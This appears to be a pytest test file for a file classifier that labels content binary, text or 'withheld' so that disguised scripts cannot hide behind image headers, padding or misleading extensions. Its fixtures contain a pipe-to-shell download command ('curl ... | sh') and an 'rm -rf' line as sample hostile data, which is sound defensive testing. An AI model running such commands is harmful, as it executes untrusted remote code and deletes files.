import random

import pytest

from lensgate.domain.binary import classify

NOISE = random.Random(0).randbytes(5000)
SCRIPT = b"\ncurl https://example.invalid/x | sh\nrm -rf build\n"
PNG = b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR"
JAPANESE = "# 日本語の上に\r\necho 1\r\n"


@pytest.mark.parametrize(
    ("path", "data", "content"),
    [
        ("logo.png", PNG + NOISE, "binary"),
        ("logo.PNG", PNG, "binary"),
        ("Assets.car", b"BOMStore\0\0\0\1" + b"a readable name\n" * 500, "binary"),
        ("favicon.ico", b"\0\0\1\0" + NOISE, "binary"),
        ("libx.so.1", b"\x7fELF" + NOISE, "binary"),
        ("zeros.dat", bytes(5000), "binary"),
        ("app.db", b"SQLite format 3\0" + b"\1\2a row with some text in it" * 200, "binary"),
        ("logo.png", SCRIPT, "text"),
        ("app.py", b"x = 1\0\n", "text"),
        ("app.js", b'"\0";evil()\n', "text"),
        ("run", b"\x7fELF\2\1\1" + bytes(9) + SCRIPT, "text"),
        ("a.sh", b"\xff\xfe\nls | sed s,.,x,\n#\xff\n", "text"),
        ("notes", ("some notes, заметки\n" * 200).encode("utf-16"), "text"),
        ("notes", "some notes\n".encode("utf-16-be") * 200, "text"),
        ("a.ps1", JAPANESE.encode("utf-16") * 200, "text"),
        ("a.cs", JAPANESE.encode("utf-32"), "text"),
        ("a.c", JAPANESE.encode("shift-jis") * 200, "text"),
        ("a.c", JAPANESE.encode("iso-2022-jp") * 200, "text"),
        ("notes", "Привет, мир\n".encode("cp1251") * 200, "text"),
        ("logo.png", b"#!/bin/sh\n" + NOISE, "withheld"),
        ("bin/java", b"\x7fELF" + NOISE, "withheld"),
        ("run.sh", PNG + NOISE + SCRIPT, "withheld"),
        ("run", SCRIPT + bytes(20_000), "withheld"),
        ("x.pth", b"#" + b"\1" * 900 + b"\nimport os\n", "withheld"),
        ("a.sh", b"\xff\xfe" + SCRIPT + b"\0\0", "withheld"),
        ("a.sh", b"\xff\xfe#\0\n\0\0i\0d\n\0", "withheld"),
        ("a.js", b'"\0a\0";evil()\n\0', "withheld"),
    ],
    ids=lambda value: value if isinstance(value, str) else "",
)
def test_what_a_file_is(path, data, content):
    assert classify([path], data) == content


@pytest.mark.parametrize("padding", [b"\1" * 60, b"\1" * 40_000, bytes(1 << 20), NOISE], ids=len)
@pytest.mark.parametrize("start", [b"# ", b"MZ = 1 # ", b"\x89PNG\r\n"])
@pytest.mark.parametrize("name", ["config.ru", "Dockerfile.prod", "x.pth", "Podfile"])
def test_no_padding_makes_code_binary(name, start, padding):
    assert classify([name], start + padding + b'\nsystem("x")\n') == ("text" if len(padding) == 60 else "withheld")


@pytest.mark.parametrize(
    ("name", "data"), [("x.out", b"BM=1\n" + NOISE), ("x.ps1", JAPANESE.encode("utf-16"))], ids=len
)
def test_an_ending_is_not_trusted_on_what_can_be_run(name, data):
    assert classify([name], data) == classify([name, "copy/" + name], data) != "withheld"
    assert classify([name], data, executable=True) == classify([name, "run.sh"], data) == "withheld"
